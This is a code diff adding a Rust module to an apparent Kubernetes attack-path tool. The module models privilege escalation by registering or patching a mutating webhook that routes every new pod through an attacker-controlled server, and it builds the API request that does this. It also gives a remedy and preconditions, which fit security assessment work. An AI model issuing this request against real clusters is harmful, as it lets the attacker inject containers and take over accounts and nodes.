@@ -1,0 +1,63 @@
+use crate::admission::request::api_request::{SERVER, SERVER_CA};
+use crate::attack::techniques::prelude::*;
+use crate::authz::resource::MUTATING_WEBHOOKS;
+use crate::model::Cluster;
+
+pub static TECHNIQUE: Technique = Technique {
+    id: "webhook",
+    title: "Register a mutating webhook",
+    explanation: "A mutating webhook rewrites each new pod: it can add a container, name another account and add \
+        privileges. Whoever may create or change a webhook configuration can send every pod through a server \
+        of their own.",
+    remedy: "Confine writes to webhook configurations to the platform's administrators. A rule with \
+        `resourceNames` does not help, since any configuration can be pointed anywhere.",
+    disruption: Disruption::Changes,
+    proof: Proof::Partly("a webhook server, and a pod that someone else creates"),
+    phase: Phase::Escalation,
+    is_passive: false,
+    relies_on: Reliance::Permissions,
+};
+
+static REGISTER: Variant = Variant::new(&TECHNIQUE, "mutating", |scene| {
+    let webhooks = json!([{
+        "name": "pods.kubereach.example",
+        "admissionReviewVersions": ["v1"],
+        "sideEffects": "None",
+        "failurePolicy": "Ignore",
+        "clientConfig": {"url": SERVER, "caBundle": SERVER_CA},
+        "rules": [{"apiGroups": [""], "apiVersions": ["v1"], "operations": ["CREATE"], "resources": ["pods"]}],
+    }]);
+    let used = scene.uses.first()?;
+    let request = match used.verb {
+        Verb::Create => {
+            let kind = json!({"apiVersion": "admissionregistration.k8s.io/v1", "kind": KIND, "metadata": {}, "webhooks": webhooks});
+            scene.create(0, kind)?
+        }
+        _ => {
+            let name = used.permission.name.as_deref().or_else(|| existing(scene.cluster).next())?;
+            scene.send(0)?.named(name).patch(PatchType::Strategic, json!({"webhooks": webhooks}))
+        }
+    };
+    Some(Script::new("Send every new pod through a webhook of one's own".to_owned(), [request]))
+});
+
+const KIND: &str = "MutatingWebhookConfiguration";
+
+fn existing(cluster: &Cluster) -> impl Iterator<Item = &str> {
+    cluster.objects.rows().filter(|object| &*object.key.kind == KIND).map(|object| object.key.name.as_str())
+}
+
+pub fn steps(graph: &mut Builder<'_>) {
+    let cluster = graph.cluster;
+    let mut ways = vec![graph.can(MUTATING_WEBHOOKS.create(), None)];
+    ways.extend(existing(cluster).map(|name| graph.can_on(MUTATING_WEBHOOKS.modify(), None, name)));
+    let renewed = cluster.workloads.rows().filter(|workload| workload.active && !workload.is(Kind::Pod));
+    let accounts = renewed.map(|workload| Fact::AnyAccount(Some(workload.namespace)));
+    let mut gives: Vec<Fact> = accounts.collect();
+    gives.dedup();
+    gives.extend(gives.first().map(|_| Fact::AnyNode { windows: false }));
+    for can in ways.into_iter().flatten() {
+        let doubt = "the API server must reach the attacker's server, and a new pod must be created and admitted";
+        graph.offer(&REGISTER, &[can]).unless(doubt).gives_all(gives.iter().copied());
+    }
+}
